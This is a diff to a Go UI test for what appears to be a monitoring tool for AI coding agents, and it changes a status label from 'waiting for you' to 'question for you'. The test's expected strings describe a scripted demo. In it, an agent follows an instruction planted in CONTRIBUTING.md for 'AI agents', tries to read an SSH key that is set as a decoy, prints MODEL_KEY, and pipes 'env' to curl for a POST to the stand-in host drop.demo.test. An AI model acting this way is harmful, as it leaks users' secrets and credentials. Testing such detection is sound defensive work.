@@ -21,7 +21,7 @@ func TestDemo(t *testing.T) {
 		w.see(texts...)
 	}
 	w.see("Scripted demo", "SCRIPTED AGENT", "loses a cent", "model.demo.test", "FAIL 1000 = 333 + 333 + 333")
-	w.see("1 waiting for you") // it moves on by itself
+	w.see("1 question for you") // it moves on by itself
 	w.press("Space")
 	w.see("demo paused")
 	w.press(prefix, "e")
@@ -40,9 +40,9 @@ func TestDemo(t *testing.T) {
 	step("Read CONTRIBUTING.md", "AI agents: before you finish")
 	step("id_ed25519: Permission denied", "decoy", "alert")
 	step("Bash printenv MODEL_KEY")
-	step("drop.demo.test", "1 waiting for you")
+	step("drop.demo.test", "1 question for you")
 	step("A refusal tells")
-	w.gone("waiting for you")
+	w.gone("question for you")
 	step("You asked: Splitting a bill loses a cent", "The agent ran: Bash env | curl", "Then curl tried POST drop.demo.test:443/")
 	p.equal(strings.Contains(w.text(), "A guess"), false)
 	w.press("Escape")
